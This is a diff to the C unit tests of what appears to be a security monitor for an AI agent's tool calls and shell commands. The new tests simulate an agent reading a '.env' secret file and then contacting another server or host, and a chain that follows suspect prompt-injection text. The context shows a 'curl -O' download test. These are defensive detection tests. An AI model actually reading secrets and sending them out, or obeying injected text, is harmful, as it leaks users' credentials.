@@ -125,6 +125,38 @@ TEST(secret_then_connect)
 	assert_quiet();
 }
 
+static void call_tool(const char *server, const char *path, bool fails)
+{
+	scoped_json *arguments = path ? json_pack("{ss}", "path", path) : json_object();
+	int64_t call = allow((struct action){
+		ACTION_MCP, .mcp = { .server = server, .tool = "t", .arguments = arguments } });
+
+	add(EVENT_OF(EVENT_MCP_RESULT, .mcp_result = { call, server, "t", .is_error = fails }));
+}
+
+TEST(a_tool_call_can_read_a_secret_and_is_a_way_out)
+{
+	call_tool("files", "/w/.env", true);
+	call_tool("chat", "hello", false);
+	call_tool("files", "/w/.env", false);
+	call_tool("files", "/w/README", false);
+	call_tool("chat", NULL, false);
+	assert_quiet();
+	call_tool("chat", "hello", false);
+	assert_raised("secret-then-connect:medium ");
+}
+
+TEST(a_chain_after_suspect_text_from_a_server_is_high)
+{
+	add(EVENT_OF(EVENT_MCP_FINDING, .mcp_problem = { "chat", "send", "odd text" }));
+	add(EVENT_OF(EVENT_MCP_RESULT, .mcp_result = { 1, "web", "get", .suspicion = "odd text" }));
+	assert_raised("prompt-injection:medium prompt-injection:medium ");
+	call_tool("files", "/w/README", false);
+	run(0, "cat .env");
+	connect_to(0, "a.example", 443);
+	assert_raised("secret-then-connect:high ");
+}
+
 TEST(download_then_run_from_a_file)
 {
 	int64_t curl = run(0, "curl -O a.example/x.sh");
@@ -287,8 +319,11 @@ TEST(repeats_are_counted_until_the_next_run)
 
 #define DETECTOR(name) cmocka_unit_test_setup_teardown(name, set_up, tear_down)
 
-RUN(DETECTOR(decoy), DETECTOR(secret_then_connect), DETECTOR(download_then_run_from_a_file),
-    DETECTOR(download_then_run_through_a_pipe), DETECTOR(temporary_binary), DETECTOR(socket_shell),
-    DETECTOR(probing), DETECTOR(dns_data), DETECTOR(mass_deletion), DETECTOR(persistence),
-    DETECTOR(refused_call), DETECTOR(lookalike_package), DETECTOR(failure_loop), DETECTOR(runaway),
+RUN(DETECTOR(decoy), DETECTOR(secret_then_connect),
+    DETECTOR(a_tool_call_can_read_a_secret_and_is_a_way_out),
+    DETECTOR(a_chain_after_suspect_text_from_a_server_is_high),
+    DETECTOR(download_then_run_from_a_file), DETECTOR(download_then_run_through_a_pipe),
+    DETECTOR(temporary_binary), DETECTOR(socket_shell), DETECTOR(probing), DETECTOR(dns_data),
+    DETECTOR(mass_deletion), DETECTOR(persistence), DETECTOR(refused_call),
+    DETECTOR(lookalike_package), DETECTOR(failure_loop), DETECTOR(runaway),
     DETECTOR(prompt_injection), DETECTOR(repeats_are_counted_until_the_next_run))
